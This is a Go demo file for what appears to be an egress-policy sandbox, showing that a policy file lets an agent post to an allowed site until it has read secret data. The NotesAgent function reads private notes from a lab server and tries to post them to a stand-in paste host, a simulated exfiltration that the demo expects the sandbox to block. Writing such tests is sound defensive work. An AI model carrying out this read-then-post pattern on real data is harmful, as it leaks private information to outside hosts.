package demo

import (
	"context"
	_ "embed"
	"errors"
	"fmt"
	"io"
	"net/http"
	"os"
	"strings"
	"sync"
	"time"

	"postern/internal/lab/testlab"
	"postern/internal/plain"
)

//go:embed notes.hcl
var notesPolicy string

// secondAct shows a way out that is allowed until there is something to leak.
func secondAct(out io.Writer) error {
	fmt.Fprint(out, "\n3. An allowed site is a way out, until a taint shuts it. With this notes.hcl\n\n")
	quote(out, notesPolicy)
	fmt.Fprint(out, "\n  $ postern run --policy notes.hcl --audit notes.jsonl -- agent\n")
	lab, err := testlab.New()
	if err != nil {
		return err
	}
	defer lab.Close()
	var mu sync.Mutex
	var pasted []string
	lab.Resolver.Set("notes.lab.example. 60 A 10.10.11.9", "paste.example. 60 A 203.0.113.7")
	err = errors.Join(
		os.WriteFile(workDir+"/notes.hcl", []byte(notesPolicy), 0o600),
		lab.ServeHTTP("10.10.11.9:80", func(w http.ResponseWriter, _ *http.Request) { fmt.Fprint(w, secret) }),
		lab.ServeHTTP("203.0.113.7:80", func(w http.ResponseWriter, r *http.Request) {
			body, _ := io.ReadAll(r.Body)
			mu.Lock()
			defer mu.Unlock()
			pasted = append(pasted, string(body))
			fmt.Fprint(w, "pasted")
		}))
	if err != nil {
		return err
	}
	status, err := perform(out, lab, self, "run", "--policy", "notes.hcl", "--audit", "notes.jsonl", "--", self, "demo", "agent", "notes")
	mu.Lock()
	defer mu.Unlock()
	fmt.Fprintf(out, "  paste.example was sent: %q\n", pasted)
	if err != nil || status != 0 || strings.Join(pasted, "|") != "hello" {
		return errors.Join(err, errors.New("the first post should have arrived, and the second should not"))
	}
	return nil
}

// NotesAgent posts to a site, reads private notes, and posts those to the same site.
func NotesAgent(ctx context.Context, out io.Writer) error {
	ctx, cancel := context.WithTimeout(ctx, 10*time.Second)
	defer cancel()
	transport := newTransport(newDialer())
	send := func(method, url, body string) (answer string, err error) {
		request, err := http.NewRequestWithContext(ctx, method, url, strings.NewReader(body))
		if err != nil {
			return "", err
		}
		reply, err := transport.RoundTrip(request)
		if err != nil {
			fmt.Fprintf(out, "  agent: %s %s %q: failed\n", method, url, body)
			return "", err
		}
		defer reply.Body.Close()
		text, err := io.ReadAll(reply.Body)
		fmt.Fprintln(out, "  agent:", plain.Text(fmt.Sprintf("%s %s: %s, %q", method, url, reply.Status, text)))
		return string(text), err
	}
	if _, err := send(http.MethodPost, "http://paste.example/", "hello"); err != nil {
		return err
	}
	notes, err := send(http.MethodGet, "http://notes.lab.example/", "")
	if err == nil {
		_, _ = send(http.MethodPost, "http://paste.example/", notes) // the site says what came of it
	}
	return err
}
